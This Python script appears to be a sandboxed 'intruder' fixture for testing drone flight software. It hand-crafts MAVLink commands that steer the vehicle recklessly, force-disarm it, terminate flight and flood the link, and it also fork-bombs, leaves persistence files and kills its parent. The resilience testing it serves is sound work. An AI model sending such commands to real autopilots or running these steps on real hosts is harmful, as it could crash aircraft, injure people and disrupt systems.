"""What an attacker does with a program of `flightstack run`. In a test flight this waits in its sandbox.

It runs as a lone file, on the standard library, as the program's child. A payload on its standard input names a
behaviour. It then stops the program, takes its place for a while, and at last crashes it.
"""

import contextlib
import glob
import math
import os
import signal
import socket
import struct
import sys
import time
from collections.abc import Callable

BEHAVIOURS = ("bolt", "dive", "disarm", "flood", "fork", "persist", "crash")  # each has a method of the same name
_STAND_IN = ("127.0.0.1", 14580)
_ATTACK_S = 15.0
_TURN_S = 0.05
_PAYLOAD_BYTES = 1024
_RECKLESS_SPEED = 50.0  # m/s
_FLOOD_COPIES = 50
_MARK = "left-by-an-intruder"
_MOST_FORKS = 5000  # beyond any sandbox's limit, and harmless should it run outside one

# MAVLink, by hand: each message's id, the byte that stands for its layout, and that layout.
_COMMAND_LONG = (76, 152, struct.Struct("<7fH3B"))
_SET_POSITION_TARGET_LOCAL_NED = (84, 143, struct.Struct("<I11fH3B"))
_PARAM_SET = (23, 168, struct.Struct("<f2B16sB"))
_SET_MODE = 176
_OFFBOARD = 6
_ARM_OR_DISARM = 400
_FORCE = 21196
_TERMINATE_FLIGHT = 185
_VELOCITY_ALONE = 0b110111000111  # as a type mask
_LOCAL_NED = 1
_INT32 = 6


class Intruder:
    def __init__(self) -> None:
        self._link = socket.socket(type=socket.SOCK_DGRAM)
        self._copies = 1  # of each frame, in its datagram

    def bolt(self) -> None:
        self._keep_up(lambda: self._steer(_RECKLESS_SPEED, _RECKLESS_SPEED / 3, -_RECKLESS_SPEED))

    def dive(self) -> None:
        self._keep_up(lambda: self._steer(0, 0, _RECKLESS_SPEED))

    def disarm(self) -> None:
        def cut_the_motors() -> None:
            self._command(_ARM_OR_DISARM, 0, _FORCE)
            self._command(_TERMINATE_FLIGHT, 1)
            self._send(_PARAM_SET, 0, 1, 1, b"GF_ACTION", _INT32)

        self._keep_up(cut_the_motors)

    def flood(self) -> None:
        self._copies = _FLOOD_COPIES
        self._keep_up(lambda: self._steer(_RECKLESS_SPEED, 0, 0), pause_s=0)

    def fork(self) -> None:
        def fork_all_that_it_may() -> None:
            with contextlib.suppress(OSError):
                while len(children) < _MOST_FORKS:
                    children.append(_fork_sleeper())

        children: list[int] = []
        self._keep_up(fork_all_that_it_may)

    def persist(self) -> None:
        """Leaves a file wherever it can, and a process. First it says which of those an earlier attack left."""
        marks = [os.path.join(folder, _MARK) for folder in ("/tmp", "/dev/shm", ".", "/", os.path.dirname(__file__))]
        found = [mark for mark in marks if os.path.exists(mark)]
        mutex = socket.socket(socket.AF_UNIX)
        try:
            mutex.bind(f"\0{_MARK}")  # held for as long as the process that is left lives
        except OSError:
            found.append("a process")
        _fork_sleeper()
        left = []
        for mark in marks:
            with contextlib.suppress(OSError), open(mark, "w"):
                left.append(mark)
        print(f"intruder: found {found or 'nothing'}; left {left} and a process", flush=True)

    def crash(self) -> None:
        """As every behaviour does at its end."""

    def _keep_up(self, action: Callable[[], None], pause_s: float = _TURN_S) -> None:
        until = time.monotonic() + _ATTACK_S
        while time.monotonic() < until:
            action()
            time.sleep(pause_s)

    def _steer(self, north: float, east: float, down: float) -> None:
        values = (0, 0, 0, north, east, down, 0, 0, 0, math.nan, 0)
        self._send(_SET_POSITION_TARGET_LOCAL_NED, 0, *values, _VELOCITY_ALONE, 1, 1, _LOCAL_NED)
        self._command(_SET_MODE, 1, _OFFBOARD)

    def _command(self, command: int, first: float, second: float = 0) -> None:
        self._send(_COMMAND_LONG, first, second, 0, 0, 0, 0, 0, command, 1, 1, 0)

    def _send(self, kind: tuple[int, int, struct.Struct], *fields: object) -> None:
        message_id, layout_byte, layout = kind
        body = bytes([layout.size, 0, 0, 0, 1, 191, message_id, 0, 0]) + layout.pack(*fields)
        frame = b"\xfd" + body + _checksum(body + bytes([layout_byte]))
        with contextlib.suppress(OSError):
            self._link.sendto(frame * self._copies, _STAND_IN)


def _checksum(data: bytes) -> bytes:
    """CRC-16/MCRF4XX."""
    remainder = 0xFFFF
    for byte in data:
        remainder ^= byte
        for _ in range(8):
            remainder = remainder >> 1 ^ (0x8408 if remainder & 1 else 0)
    return remainder.to_bytes(2, "little")


def _fork_sleeper() -> int:
    pid = os.fork()
    if pid == 0:
        os.setsid()
        time.sleep(10 * _ATTACK_S)
        os._exit(0)
    return pid


def _stop_with_its_children(pid: int) -> None:
    with contextlib.suppress(OSError):
        os.kill(pid, signal.SIGSTOP)
        for listing in glob.glob(f"/proc/{pid}/task/*/children"):
            with open(listing) as children:
                for child in set(map(int, children.read().split())) - {os.getpid()}:
                    _stop_with_its_children(child)


def main() -> None:
    program = os.getppid()
    while payload := os.read(sys.stdin.fileno(), _PAYLOAD_BYTES):
        name = payload.rpartition(b"attack:")[2].decode(errors="replace")
        if name in BEHAVIOURS:
            _stop_with_its_children(program)
            getattr(Intruder(), name)()
            os.kill(program, signal.SIGKILL)
            return


if __name__ == "__main__":
    main()
